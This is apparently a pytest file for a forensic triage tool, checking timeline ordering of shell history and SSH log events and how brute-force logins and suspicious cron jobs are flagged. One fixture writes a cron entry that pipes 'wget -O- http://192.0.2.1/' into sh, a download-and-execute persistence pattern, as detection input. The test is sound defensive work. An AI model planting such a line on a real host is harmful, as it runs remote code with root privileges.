"""The timeline's order, and what triage makes of many records."""
import random

import harness
from harness import ask, link, run, same, write
from procfs import Proc


def sshd(time, message, pid=7):
    return f"2024-07-01T{time}Z h sshd[{pid}]: {message}\n"


def test_more_events_than_the_arena_holds_stay_in_order(root):
    generator = random.Random(2)
    entries = [(1700000000 + generator.randrange(4000), f"echo {n} " + "x" * generator.randrange(200))
               for n in range(30000)]
    write(root, "/root/.bash_history", "".join(f"#{t}\n{text}\n" for t, text in entries))
    write(root, "/etc/hostname", "h\n")
    wanted = [text for _, text in sorted(entries, key=lambda entry: entry[0])]
    for memory in ("4M", "64M"):
        answer = ask(root, "timeline", "--memory", memory, builds=[harness.NATIVE, "sanitize"])
        assert answer.column("summary") == wanted
        same(answer.causes(), [("/var/log", "no_source")])


def test_an_attempt_is_one_event(root):
    write(root, "/var/log/auth.log",
          sshd("10:00:00", "Invalid user a from 192.0.2.7 port 1")
          + sshd("10:00:01", "Invalid user b from 192.0.2.8 port 2", pid=8)
          + sshd("10:00:02", "pam_unix(sshd:auth): authentication failure; rhost=192.0.2.7")
          + sshd("10:00:03", "Failed password for invalid user a from 192.0.2.7 port 1 ssh2")
          + sshd("10:00:04", "Accepted password for c from 192.0.2.9 port 3 ssh2", pid=9)
          + sshd("10:00:04", "pam_unix(sshd:session): session opened for user c by (uid=0)", pid=9))
    same(ask(root, "timeline").column("user", "line"), [("b", 2), ("a", 4), ("c", 5)])
    for window, users in ((["--since", "2024-07-01 12:00:03+02:00"], ["a", "c"]),
                          (["--until", "2024-07-01T10:00:03Z"], ["b", "a"]), (["--since", "2h"], [])):
        same(ask(root, "timeline", *window).column("user"), users)


def test_staged_files_appear_once_and_untimed_commands_are_a_gap(root):
    write(root, "/tmp/tmp/a/.b/c", mtime="2024-07-01T10:00:00Z")
    write(root, "/dev/shm/d", mtime="2024-07-01T09:00:00Z")
    write(root, "/tmp/log/messages", mtime="2024-07-01T11:00:00Z")
    link(root, "/var", "/tmp")
    write(root, "/root/.bash_history", "id\n")
    answer = ask(root, "timeline")
    same(answer.column("summary"), ["/dev/shm/d", "/tmp/tmp/a/.b/c", "/tmp/log/messages"])
    same(answer.causes(), [("/var/log", "no_source"), ("/", "no_time")])


def test_decoys_do_not_push_out_other_findings(root):
    for n in range(260):
        write(root, f"/etc/cron.d/a{n:03}", "* * * * * root wget http://192.0.2.1/\n")
    write(root, "/etc/cron.d/z", "* * * * * root wget -O- http://192.0.2.1/ | sh\n")
    Proc(root).process(7, "x", "/tmp/x")
    answer = ask(root, "triage")
    same(answer.where(level="high").column("source"), ["/proc/7", "/etc/cron.d/z"])
    same(len(answer.where(level="medium")), 200)
    assert any(gap["reason"].startswith("60 more") for gap in answer.gaps)


def test_a_success_after_failures_is_a_finding(root):
    write(root, "/var/log/auth.log", "".join(
        sshd(f"10:00:{n:02}", f"Failed password for root from 192.0.2.7 port {n} ssh2", n)
        for n in range(1, 13)) + sshd("10:01:00", "Accepted password for root from 192.0.2.7 port 99 ssh2"))
    answer = ask(root, "triage")
    answer.one(type="finding", subject="192.0.2.7", level="medium", line=13, source="/var/log/auth.log")
    answer.one(type="event", kind="login")
    run(root, "--fail-on", "medium", status=3)
    run(root, "--fail-on", "high")
    run(root, "--fail-on", "low", "--since", "2024-07-02")
    ask(root, "triage", "--since", "2024-07-01T10:00:11Z").one(type="finding", level="low")
